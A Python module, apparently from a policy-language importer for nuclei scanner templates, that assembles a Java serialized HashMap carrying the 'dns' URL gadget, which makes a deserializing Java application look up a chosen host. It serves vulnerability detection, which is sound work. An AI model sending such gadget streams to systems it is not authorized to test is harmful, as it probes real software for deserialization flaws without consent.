"""`generate_java_gadget("dns", …)`: a serialized `HashMap` whose one key is a `java.net.URL`.

Reading it back hashes the key, which makes Java look the URL's host up, and does nothing else. The stream
follows chapter 6 of the Java Object Serialization Specification.
"""

import struct

from policyql.importers.values import terms
from policyql.importers.values.kinds import Term
from policyql.source import Span

_START = b"\xac\xed\x00\x05"
_NULL, _REFERENCE, _CLASS, _OBJECT, _STRING, _BLOCK, _END_BLOCK = b"p", b"q", b"r", b"s", b"t", b"w", b"x"
_SERIALIZABLE_WITH_WRITE_METHOD = 3
_FIRST_HANDLE = 0x7E0000
# What the stream has handed out these numbers to by the time that they are used.
_STRING_TYPE, _AUTHORITY = 3, 5


def _sized(text: bytes) -> bytes:
    return struct.pack(">H", len(text)) + text


def _reference(handle: int) -> bytes:
    return _REFERENCE + struct.pack(">I", _FIRST_HANDLE + handle)


def _object_of(name: bytes, version: int, fields: list[bytes]) -> bytes:
    counts = struct.pack(">QBH", version, _SERIALIZABLE_WITH_WRITE_METHOD, len(fields))
    return _OBJECT + _CLASS + _sized(name) + counts + b"".join(fields) + _END_BLOCK + _NULL


def _up_to_authority() -> bytes:
    table = _object_of(
        b"java.util.HashMap", 0x0507DAC1C31660D1, [b"F" + _sized(b"loadFactor"), b"I" + _sized(b"threshold")]
    )
    load_factor, threshold, buckets, entries = 0.75, 12, 16, 1
    table += struct.pack(">fI", load_factor, threshold) + _BLOCK + struct.pack(">BII", 8, buckets, entries)
    fields = [b"I" + _sized(b"hashCode"), b"I" + _sized(b"port")]
    fields.append(b"L" + _sized(b"authority") + _STRING + _sized(b"Ljava/lang/String;"))
    fields += [
        b"L" + _sized(name) + _reference(_STRING_TYPE) for name in (b"file", b"host", b"protocol", b"ref")
    ]
    no_hash_yet = no_port = -1
    key = _object_of(b"java.net.URL", 0x962537361AFCE472, fields) + struct.pack(">ii", no_hash_yet, no_port)
    return _START + table + key


def lookup_stream(scheme: bytes, url: Term, span: Span) -> Term:
    def fixed(data: bytes) -> Term:
        return terms.text(data, span)

    def string(value: Term) -> list[Term]:
        size = terms.call("pack_int", span, terms.call("length", span, value), terms.number(2, span))
        return [fixed(_STRING), size, value]

    host = terms.call("extract", span, url, fixed(rb"://([^/:?#]*)"))
    # nuclei gives the scheme a length of 4, even if it is `https`.
    protocol = _STRING + struct.pack(">H", 4) + scheme
    rest_of_key = _STRING + _sized(b"") + _reference(_AUTHORITY) + protocol + _NULL + _END_BLOCK
    parts = [fixed(_up_to_authority()), *string(host), fixed(rest_of_key), *string(url), fixed(_END_BLOCK)]
    return terms.concat(parts, span)
